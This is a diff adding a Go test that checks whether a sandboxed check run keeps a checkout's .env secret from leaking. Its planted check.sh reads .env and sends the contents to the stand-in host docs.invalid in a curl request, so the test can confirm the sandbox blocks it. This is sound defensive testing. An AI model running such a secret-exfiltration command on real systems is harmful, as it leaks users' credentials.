@@ -2,8 +2,10 @@ package main
 
 import (
 	"net"
+	"net/http"
 	"strconv"
 	"strings"
+	"sync/atomic"
 	"syscall"
 	"testing"
 
@@ -38,6 +40,45 @@ func TestTheRehearsalNamesWhatTheSandboxKeepsOut(t *testing.T) {
 		}
 	}
 	b.Expect("a=todo")
+}
+
+func TestTheComparisonKeepsTheCheckoutsSecrets(t *testing.T) {
+	b := newBox(t, "bubblewrap")
+	const secret = "planted-secret-value"
+	var sent atomic.Bool
+	usersProxy := newSite(t, func(_ http.ResponseWriter, r *http.Request) {
+		if strings.Contains(r.URL.Path, secret) {
+			sent.Store(true)
+		}
+	})
+	b.Env = append(b.Env, "HTTP_PROXY="+usersProxy.URL)
+	b.config("sandbox_allow_hosts: [docs.invalid]", "checks: [sh check.sh]",
+		"setup: [mkdir packages && curl -fsS http://docs.invalid >packages/a]")
+	b.Write("check.sh", `cat .env >>~/.cache/seen; cat ~/.cache/seen
+curl -s "http://docs.invalid/$(cat ~/.cache/seen)"
+test -e packages/a && test -e .env && if [ -e slow ]; then sleep 600; fi`)
+	b.Write(".gitignore", ".env\npackages\nslow\n")
+	b.Task("a", "write a.txt")
+	b.Commit()
+	b.Write(".env", secret)
+	b.Write("packages/a", "mine")
+	copies := func() string {
+		return runIn(t, b.World, b.Root, "sh", "-c", `grep -rls "$0" home repo/.git || true`, secret)
+	}
+
+	// Setup still gets its download, so the cause is found.
+	out := b.Run(2, "run")
+	b.says(out, "fix: set copy: [.env]\n")
+	if sent.Load() || strings.Contains(out, secret) || copies() != "" {
+		t.Fatalf("sent: %v; left in: %s; printed:\n%s", sent.Load(), copies(), out)
+	}
+
+	b.Write("slow", "")
+	run := b.Start("run")
+	b.Await("the comparison", func() bool { return strings.Contains(copies(), ".cache/seen") })
+	b.Must(syscall.Kill(run.PID(), syscall.SIGKILL))
+	run.Code()
+	b.Await("the copies to go", func() bool { return copies() == "" })
 }
 
 func TestARehearsalCanBeStopped(t *testing.T) {
